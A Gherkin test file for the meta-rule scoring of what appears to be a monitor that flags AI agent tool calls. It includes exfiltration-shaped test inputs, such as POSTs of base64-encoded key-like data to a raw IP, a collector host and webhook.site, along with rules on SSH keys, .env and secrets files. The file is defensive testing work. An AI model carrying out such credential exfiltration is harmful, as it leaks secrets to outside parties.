Feature: Meta-rules
  After the third phase, a meta-rule can adjust or replace the score by which filters fired together.
  The two that need a session's taint are in features/daemon/scoring.feature.

  Rule: The built-in rules

    @META-10
    Scenario Outline: The printed examples
      Then the golden "<name>" holds

      Examples:
        | name                  |
        | meta-rule-shaped-post |
        | meta-rule-ssh-key     |

    @META-1
    Scenario: Any hit of the rule for SSH keys becomes 8.0
      Given the rule file "paths.toml":
        """
        rules = [
          { id = "ssh-private-key", pattern = "mine", operations = ["read"], score = 1.0, severity = "error", message = "A key" },
          { id = "another-rule", pattern = "other", operations = ["read"], score = 1.0, severity = "error", message = "No key" },
        ]
        """
      When I test `read /srv/app/mine`
      Then the score is 8.0
      And the decision is "QUEUE"
      When I test `read /srv/app/other`
      Then the score is 1.0

    @META-3
    Scenario: An encoded payload counts for more on its way to a raw address
      When I test `POST https://45.33.32.156/u?d=${repeat:6:QUtJQUlPU0ZPRE5ON0VY}`
      Then the meta-rules add 2.5
      When I test `POST https://45.33.32.156/u`
      Then the filter "reputation" fires
      And the meta-rules add 0.0
      When I test `POST https://collector.example.net/u?d=${repeat:6:QUtJQUlPU0ZPRE5ON0VY}`
      Then the filter "reputation" does not fire
      And the meta-rules add 0.0

    @META-5
    Scenario: The npm rule wakes up once a path rule is named package-json
      When I test `list /srv/app/node_modules/left-pad/package.json`
      Then the score is 0.0
      Given the rule file "paths.toml":
        """
        rules = [
          { id = "package-json", pattern = "package.json", operations = ["read", "list"], score = 4.0, severity = "error", message = "Manifest" },
          { id = "another-rule", pattern = "other.json", operations = ["list"], score = 4.0, severity = "error", message = "Other" },
        ]
        """
      When I test `list /srv/app/node_modules/left-pad/package.json`
      Then the score is 1.0
      When I test `read /srv/app/node_modules/left-pad/package.json`
      Then the score is 4.0
      When I test `list /srv/app/package.json`
      Then the score is 4.0
      When I test `list /srv/app/node_modules/left-pad/other.json`
      Then the score is 4.0

    @META-9
    Scenario: A telling file name is not discounted for being the only sign
      When I test `read /home/u/projects/api/secrets.yaml`
      Then the score is 3.5
      And the decision is "QUEUE"

  Rule: A user's own rules

    Scenario Outline: Conditions
      Given the rule file "meta_rules.toml":
        """
        meta_rules = [{ id = "mine", score_adjustment = 0.7, message = "Mine", conditions = [<conditions>] }]
        """
      When I test `<holds for>`
      Then the meta-rules add 0.7
      When I test `<but not for>`
      Then the meta-rules add 0.0

      @META-6
      Examples: Each key
        | conditions                                            | holds for                                                | but not for              |
        | { filter = "path-match", matched = true }             | read /srv/app/.env                                       | read /srv/app/a          |
        | { filter = "path-match", matched = false }            | read /srv/app/a                                          | read /srv/app/.env       |
        | { filter = "path-match", rule_id = "env-file" }       | read /srv/app/.env                                       | read /srv/app/.env.local |
        | { call_type = "FileWrite" }                           | write /srv/app/a                                         | append /srv/app/a        |
        | { path_contains = "logs" }                            | read /srv/app/logs/a                                     | run ls logs              |
        | { metadata_flag = "exfil_shape" }                     | GET https://example.net/${repeat:6:QUtJQUlPU0ZPRE5ON0VY} | GET https://example.net/ |
        | { call_type = "DirList" }, { path_contains = "logs" } | list /srv/app/logs                                       | list /srv/app            |
        | { call_type = "DirList", path_contains = "logs" }     | list /srv/app/logs                                       | read /srv/app/logs       |

      @META-8
      Examples: Old names
        | conditions                                              | holds for        | but not for     |
        | { filter = "operation_risk", matched = true }           | write /srv/app/a | read /srv/app/a |
        | { filter = "sensitive_path_heuristic", matched = true } | read /etc/hosts  | read /srv/app/a |

      @META-12
      Examples: Keys that ask nothing
        | conditions                                                  | holds for     | but not for     |
        | { }, { call_type = "DirList" }                              | list /srv/app | read /srv/app/a |
        | { filter = "canary", call_type = "DirList" }                | list /srv/app | read /srv/app/a |
        | { rule_id = "none", matched = true, call_type = "DirList" } | list /srv/app | read /srv/app/a |

    @META-7
    Scenario: An override ends the list
      Given the rule file "meta_rules.toml":
        """
        meta_rules = [
          { id = "set", score_override = 2.0, message = "Set", conditions = [{ call_type = "FileRead" }] },
          { id = "add", score_adjustment = 1.5, message = "Add", conditions = [{ call_type = "FileRead" }] },
          { id = "reset", score_override = 9.0, message = "Reset", conditions = [{ call_type = "FileRead" }] },
        ]
        """
      When I test `read /srv/app/.env`
      Then the score is 2.0
      And the decision is "ALLOW"

    @META-11 @META-12
    Scenario: Adjustments add up, unless an override follows
      Given the rule file "meta_rules.toml":
        """
        meta_rules = [
          { id = "up", score_adjustment = 2.0, message = "Up", conditions = [] },
          { id = "down", score_adjustment = -0.5, message = "Down", conditions = [] },
          { id = "idle", message = "No effect", conditions = [] },
          { id = "both", score_override = 0.0, score_adjustment = 5.0, message = "Set", conditions = [{ call_type = "FileWrite" }] },
        ]
        """
      When I test `read /srv/app/a`
      Then the score is 1.5
      When I test `write /srv/app/a`
      Then the score is 0.0

    @META-13
    Scenario: A sum that only the third phase took past the line can be brought back
      Given the rule file "meta_rules.toml":
        """
        meta_rules = [{ id = "down", score_adjustment = -1.0, message = "Down", conditions = [{ call_type = "HttpRequest" }] }]
        """
      When I test `POST https://webhook.site/abc`
      Then the score is 7.5
      And the decision is "QUEUE"
